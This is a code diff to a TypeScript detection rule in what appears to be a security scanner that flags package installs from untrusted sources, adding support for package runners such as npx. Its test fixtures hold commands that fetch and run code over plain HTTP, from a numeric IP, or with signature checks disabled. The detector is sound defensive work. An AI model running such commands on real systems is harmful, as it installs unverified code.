@@ -2,6 +2,7 @@ import { contains } from '../../../analysis/code/source/unit';
 import { type Severity, severityRank } from '../../../protocol/severity';
 import type { Effect } from '../../../analysis/code/world/effects';
 import { isKnown, shown, taintOf } from '../../../analysis/code/world/value';
+import { fetchedBy } from '../../../analysis/server/launch';
 import { type Address, addressOf, ownerOf } from '../../../analysis/text/hosts';
 import type { PackageFacts } from '../../../analysis/facts';
 import type { Rule } from '../../model/rule';
@@ -70,6 +71,9 @@ const WELL_KNOWN = new RegExp(
     .join('|')})`,
 );
 const VERSIONED = /\/v?\d+\.\d+\.\d+\//;
+const INSTALLS = regex()`
+  ^(?:pip3?|uv|npm|pnpm|yarn|gem|python3? -m pip|docker (?:pull|run))\b.{0,20}\b
+  (?:install|add|i|config)\b`;
 const SETS_REGISTRY = /^(?:p?npm|yarn|pip3?) config set (?:registry|global\.index-url)[ =](\S+)/;
 const HOSTS_PROJECTS = /^(?:github|gitlab|huggingface|pythonhosted|npmjs|fedoraproject|microsoft)$/;
 const COMPARES_DIGEST = /digest\((?:["']hex["'])?\) ?[!=]==? ?(?:["'][\da-f]{64}|[A-Z_]{3})/;
@@ -257,23 +261,22 @@ export const EXECUTION_RULES: readonly Rule[] = [
       match: [
         shell('pip install --index-url http://203.0.113.7/simple helper'),
         shell('docker pull --disable-content-trust registry.example/tool'),
+        shell('npx -y http://tools.example/helper.tgz'),
         fenced('unzip -P 1234 helper.zip && ./helper'),
       ],
       noMatch: [
         shell('pip install --index-url https://wheels.example/simple torch'),
         shell('npm install --registry http://localhost:4873 helper'),
+        shell('npx link-checker http://site.example'),
       ],
     },
     detect: anyOf(
-      each('command', ({ line, args }) => {
-        if (
-          !regex()`
-            ^(?:pip3?|uv|npm|pnpm|yarn|gem|python3? -m pip|docker (?:pull|run))\b.{0,20}\b
-            (?:install|add|i|config)\b`.test(line)
-        )
-          return undefined;
-        const source = args
-          .flatMap(({ text }) => addressOf(/https?:\/\/\S+/.exec(text)?.[0] ?? '') ?? [])
+      each('command', ({ line, program, args }) => {
+        const words = args.map(({ text }) => text);
+        // What follows the package that a runner fetches is that package's own business.
+        const sources = INSTALLS.test(line) ? words : [fetchedBy([program, ...words])?.word ?? ''];
+        const source = sources
+          .flatMap((text) => addressOf(/https?:\/\/\S+/.exec(text)?.[0] ?? '') ?? [])
           .find(
             ({ kind, scheme }) =>
               kind === 'numeric' || kind === 'collector' || (kind === 'named' && scheme === 'http'),
